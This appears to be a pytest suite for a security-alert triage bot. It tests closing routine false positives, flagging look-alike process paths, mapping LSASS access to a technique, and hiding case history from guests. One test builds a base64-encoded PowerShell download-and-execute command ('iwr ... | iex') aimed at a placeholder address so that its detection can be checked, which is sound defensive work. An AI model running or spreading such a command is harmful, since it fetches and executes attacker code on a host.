"""`triage`, its reply and its buttons. The installation is shared, so each test has a rule of its own."""

import base64

import pytest

LESSON = "The inventory agent reads process lists."
AGENT = r"C:\Program Files\Inventory\agent.exe"


@pytest.fixture
def rule(request):
    return f"Memory of {request.node.name.removeprefix('test_').replace('_', '')[:30]} was read"


def alert(rule, process=AGENT, host="HR-LT-9"):
    return f"{rule}\nSeverity: High\nHost: {host}\nProcess: {process}"


def import_closures(team, rule, lesson=LESSON):
    rows = [
        {
            "id": f"{rule.split()[2]}-{number}",
            "title": rule,
            "description": f"Host: FIN-WS-{number}; Process: {AGENT}",
            "classification": "False positive",
            "lesson": lesson if number == 1 else "Same as before.",
        }
        for number in range(4)
    ]
    assert not team.add_incidents(*rows).refused


def first_words(reply):
    return [button["text"].split()[0] for button in reply.buttons]


def test_a_routine_alert_closes_in_one_tap_and_the_next_triage_knows(team, rule):
    import_closures(team, rule)
    reply = team.ask("triage", parent=alert(rule), thread="1")
    assert reply.data["alert"] == {"title": rule, "product": None, "severity": "High"}
    assert reply.data["history"]["assessment"] == "routine"
    assert reply.data["history"]["verdicts"] == {"tp": 0, "fp": 4, "benign": 0, "dup": 0}
    assert first_words(reply) == ["close", "open", "hunt"]
    assert reply.buttons[0]["text"] == f"close fp {LESSON}"
    assert team.ask("status").data.get("case") is None

    assert team.press(reply.buttons[0], parent=alert(rule), thread="1").ok
    again = team.ask("triage", parent=alert(rule, host="HR-LT-8"), thread="2")
    assert (again.data["history"]["assessment"], again.data["history"]["total"]) == ("routine", 5)


def test_a_look_alike_names_its_difference_and_offers_no_earlier_lesson(team, rule):
    import_closures(team, rule)
    reply = team.ask("triage", parent=alert(rule, r"C:\Users\Public\agent.exe"), thread="1")
    assert reply.data["history"]["differences"] == [r"C:\Users\Public\agent.exe"]
    assert AGENT in reply.text
    assert first_words(reply)[:3] == ["open", "hunt", "close"]
    assert LESSON not in str(reply)


def test_an_alert_that_is_not_routine_gets_its_technique_and_first_steps(team):
    reply = team.ask("triage", parent=alert("Suspicious access to LSASS", r"C:\Temp\a.exe"), thread="1")
    assert reply.data["techniques"] == ["T1003.001"]
    assert reply.data["steps"][0]["source"] == "credential-theft.md"
    assert reply.data["steps"][0]["text"] in reply.text


def test_pasted_alerts_teach_it_with_no_import(team, rule):
    for number in range(3):
        pasted = team.ask(f"triage {alert(rule, host=f'WS-{number}')}")
        button = pasted.button("Close as benign")
        assert team.press(button | {"text": f"{button['text']} {LESSON}"}).ok
    reply = team.ask(f"triage {alert(rule)}")
    assert reply.buttons[0]["text"] == f"close benign {LESSON}"


def test_a_true_positive_is_found_through_an_encoded_command(team, rule):
    attack = {
        "id": "TRIAGE-1",
        "title": "Loader",
        "description": "C2 at 198.18.15.15",
        "classification": "True positive",
    }
    team.add_incidents(attack)
    encoded = base64.b64encode("iwr http://198.18.15.15/a | iex".encode("utf-16-le")).decode()
    reply = team.ask("triage", parent=f"{rule}\nCommand: powershell -enc {encoded}", thread="1")
    assert (reply.data["history"]["assessment"], reply.data["history"]["closest"]) == (
        "malicious",
        "TRIAGE-1",
    )
    assert "198.18.15.15" in reply.data["decoded"][0]["text"]
    assert "198.18.15.15" not in reply.text


def test_a_known_fact_is_shown_and_settles_nothing(team, rule):
    team.work("known 10.81.0.0/24 the scanners")
    reply = team.ask("triage", parent=f"{rule}\nSource: 10.81.0.7", thread="1")
    assert "the scanners" in reply.text
    assert reply.data["history"]["assessment"] == "new"


def test_guests_learn_nothing_of_the_history(team, rule):
    import_closures(team, rule)
    reply = team.ask("triage", parent=alert(rule), thread="1", audience="external")
    assert reply.data["history"]["total"] == 0
    assert LESSON not in str(reply)


def test_a_lesson_that_looks_like_an_option_is_carried_as_text(team, rule):
    import_closures(team, rule, lesson="The inventory agent share:yes")
    reply = team.ask("triage", parent=alert(rule), thread="1", audience="private")
    closed = team.press(reply.buttons[0], parent=alert(rule), thread="1", audience="private")
    assert "Other channels cannot find it" in closed.text


def test_a_paste_too_long_for_a_button_can_still_be_opened_and_hunted(team, rule):
    reply = team.ask(f"triage {alert(rule)}\nSource: 198.18.16.16\n" + "Nothing more to say. " * 100)
    assert reply.buttons[0]["text"] == f"open {rule}"
    assert "198.18.16.16" in team.press(reply.button("Hunt for this")).text


def test_with_no_alert_it_says_how_to_give_one(team):
    assert team.ask("triage").refusal == "usage"
    assert team.ask("triage steps for ransomware").verb == "guide"


def test_an_alert_about_a_compromised_host_is_not_routine_while_its_case_is_open(team, rule):
    import_closures(team, rule)
    text = alert(rule, host="HR-LT-7731")
    team.work("open Stolen laptop", "add host:HR-LT-7731")
    assert team.ask("triage", parent=text, thread="1").data["history"]["assessment"] == "routine"

    case = team.work("mark host:HR-LT-7731 compromised").data["case"]
    reply = team.ask("triage", parent=text, thread="1")
    assert reply.data["history"]["assessment"] == "differs"
    assert "Linked to an open case" in reply.text
    assert f"HR-LT-7731 is marked compromised in {case}" in reply.text
    assert first_words(reply)[0] == "open"

    team.work("mark host:HR-LT-7731 clean")
    assert team.ask("triage", parent=text, thread="1").data["history"]["assessment"] == "routine"


def test_an_open_cases_address_is_pointed_out_only_to_those_who_may_see_the_case(team, rule):
    text = f"{rule}\nAddress: 203.0.113.177"
    case = team.work("open Beaconing", "add 203.0.113.177").data["case"]
    assert f"is evidence in {case}" in team.ask("triage", parent=text, channel=f"{team.channel}-2").text
    team.work("tlp red")
    assert case not in team.ask("triage", parent=text, channel=f"{team.channel}-2").text
